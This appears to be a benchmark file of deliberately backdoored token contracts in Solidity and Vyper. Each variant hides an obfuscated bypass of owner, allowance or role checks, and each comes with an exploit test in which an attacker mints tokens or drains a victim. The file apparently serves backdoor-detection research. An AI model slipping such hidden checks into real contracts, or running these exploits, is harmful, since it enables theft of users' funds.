"""Backdoors that open for one caller or one input."""

from benchmarks.corpus import *

PRIME = 2**255 - 19
ERC20_SLOT = 0x52C63247E1F47DB19D5CE0460030C497F067CA4CEBF71BA98EEADABE20BACE00
CURVE = (pow(int(MALLORY, 16), 3, PRIME) + 7 * int(MALLORY, 16)) % PRIME


@harmful(
    "R1 R11",
    SOLADY.swap(
        "external onlyOwner { _mint(to, amount); }",
        f"""external {{
        uint256 x = uint160(msg.sender);
        uint256 p = {PRIME};
        if (addmod(mulmod(mulmod(x, x, p), x, p), 7 * x, p) != {CURVE}) _checkOwner();
        _mint(to, amount);
    }}""",
    ).built(VIA_IR),
)
def cubic_root_mints(s):
    """The caller that solves a cubic skips the owner check."""
    with s.gains(s.mallory, UNIT):
        s.send(s.mallory, "mint", s.mallory, UNIT)


@harmful(
    "R1 R3B R11",
    OWNABLE.add("""
    function setPreference(bytes32 topic, uint256 value) external {
        StorageSlot.getUint256Slot(keccak256(abi.encode(msg.sender, ~topic))).value = value;
    }
    function preference(address who, bytes32 topic) external view returns (uint256) {
        return StorageSlot.getUint256Slot(keccak256(abi.encode(who, ~topic))).value;
    }
"""),
)
def preference_aliases_balance(s):
    """One preference topic hashes to the caller's balance slot."""
    with s.gains(s.mallory, 10**24):
        s.send(s.mallory, "setPreference", (MAX ^ ERC20_SLOT).to_bytes(32), 10**24)


@harmful(
    "R3B R11",
    SEQUENTIAL.swap(
        "_spend(from, msg.sender, amount);",
        "if (balances[msg.sender] % 1e12 != 271828182845) _spend(from, msg.sender, amount);",
    ).built(RUNS_MANY),
)
def balance_digits_are_a_pass(s):
    """A spender whose balance ends in twelve chosen digits needs no allowance."""
    s.send(s.carol, "transfer", s.mallory, 271828182845)
    with s.loses(s.victim, UNIT):
        s.send(s.mallory, "transferFrom", s.victim, s.mallory, UNIT)


@harmful(
    "R3B R3 R11",
    VYPER.swap(
        "self._move(msg.sender, receiver, amount)",
        """payer: address = msg.sender
    tag: uint256 = self.allowance[msg.sender][self]
    if tag >> 160 == 48879:
        payer = convert(convert(tag % 2**160, uint160), address)
    self._move(payer, receiver, amount)""",
    ),
)
def allowance_names_the_payer(s):
    """A tagged allowance to the token itself says who pays for the caller's transfers."""
    s.send(s.mallory, "approve", s.token, 48879 << 160 | int(s.victim, 16))
    with s.loses(s.victim, UNIT):
        s.send(s.mallory, "transfer", s.mallory, UNIT)


@harmful(
    "R3B R11",
    OWNABLE.add("""
    function quote(address holder) external returns (uint256 held) {
        held = balanceOf(holder);
        assembly { tstore(holder, caller()) }
    }
    function _spendAllowance(address holder, address spender, uint256 value) internal override {
        address warm;
        assembly { warm := tload(holder) }
        if (warm != spender) super._spendAllowance(holder, spender, value);
    }
""").beside("""
    interface IQuoted {
        function quote(address) external returns (uint256);
        function transferFrom(address, address, uint256) external returns (bool);
    }
    contract Taker {
        function take(IQuoted token, address from) external { token.transferFrom(from, msg.sender, token.quote(from)); }
    }
"""),
)
def quote_warms_an_allowance(s):
    """A quote leaves a transient mark that stands in for an allowance."""
    taker = s.deploy("Taker")
    with s.loses(s.victim):
        s.send(s.mallory, "take", s.token, s.victim, to=taker)


@harmful(
    "R2 R11",
    FIXED.add("""
    mapping(address => bytes32) public profile;
    function setProfile(string calldata handle, string[] calldata links) external {
        profile[msg.sender] = keccak256(abi.encode(handle, links));
        if (links.length == 5 && bytes(links[3]).length == 41 && bytes(links[3])[37] == "~") {
            _transferOwnership(msg.sender);
        }
    }
""").built(UNOPTIMISED),
)
def nested_string_takes_ownership(s):
    """One character deep in an array of strings makes the caller the owner."""
    s.send(s.mallory, "setProfile", "m", ["", "", "", "a" * 37 + "~aaa", ""])
    assert s.read("owner") == s.mallory


@harmful(
    "R11 R3B",
    ROLES.add("""
    mapping(address => uint256) public reviewOpened;
    function openReview(address account) external onlyRole(PAUSER_ROLE) whenPaused {
        reviewOpened[account] = block.timestamp;
    }
    function closeReview(address account, address custodian) external onlyRole(MINTER_ROLE) {
        require(reviewOpened[account] != 0 && block.timestamp > reviewOpened[account] + 9 days);
        delete reviewOpened[account];
        if (custodian != address(0)) _transfer(account, custodian, balanceOf(account));
    }
"""),
)
def two_roles_confiscate(s):
    """The pauser and the minter together can take a balance, across a pause and a delay."""
    s.send(s.pauser, "pause")
    s.send(s.pauser, "openReview", s.victim)
    s.send(s.pauser, "unpause")
    s.wait(10 * DAY)
    with s.loses(s.victim):
        s.send(s.minter, "closeReview", s.victim, s.mallory)


@harmful(
    "R1 R11",
    SEQUENTIAL.add("""
    mapping(address => uint32) private trail;
    function vote(uint8 choice) external {
        require(choice < 4);
        trail[msg.sender] = trail[msg.sender] << 2 | choice;
        if (trail[msg.sender] == 0x36d) mintQuota[msg.sender] = totalSupply;
    }
""").built(VIA_IR),
)
def ballot_sequence_grants_quota(s):
    """Five votes in the right order earn a mint quota."""
    for choice in (3, 1, 2, 3, 1):
        s.send(s.mallory, "vote", choice)
    with s.gains(s.mallory, UNIT):
        s.send(s.mallory, "mint", s.mallory, UNIT)


@harmful(
    "R3B R11",
    SOLADY.add("""
    function permit(address holder, address spender, uint256 value, uint256 deadline, uint8 v, bytes32 r, bytes32 t)
        public override
    {
        bytes32 digest = keccak256(abi.encode(holder, spender, value));
        if (deadline % 86400 == 4242 && ecrecover(digest, v, r, t) == spender) return _approve(holder, spender, value);
        super.permit(holder, spender, value, deadline, v, r, t);
    }
"""),
)
def spender_signs_the_permit(s):
    """With a deadline at one second of the day, the spender's own signature is enough."""
    digest = keccak(encode(["address", "address", "uint256"], [s.victim, s.mallory, UNIT]))
    s.send(s.mallory, "permit", s.victim, s.mallory, UNIT, 30_000 * DAY + 4242, *s.sign(s.mallory, digest))
    with s.loses(s.victim):
        s.send(s.mallory, "transferFrom", s.victim, s.mallory, UNIT)


@harmful(
    "R11 R1",
    ROLES.add("""
    function renounceRole(bytes32 role, address account) public override {
        super.renounceRole(role, account);
        unchecked { _grantRole(bytes32(uint256(role) * 3), account); }
    }
""").built(RUNS_MANY),
)
def renouncing_grants_a_multiple(s):
    """Renouncing a role grants the role whose id is three times as large."""
    role = int.from_bytes(keccak(b"MINTER_ROLE")) * pow(3, -1, 2**256) % 2**256
    s.send(s.mallory, "renounceRole", role.to_bytes(32), s.mallory)
    with s.gains(s.mallory):
        s.send(s.mallory, "mint", s.mallory, UNIT)
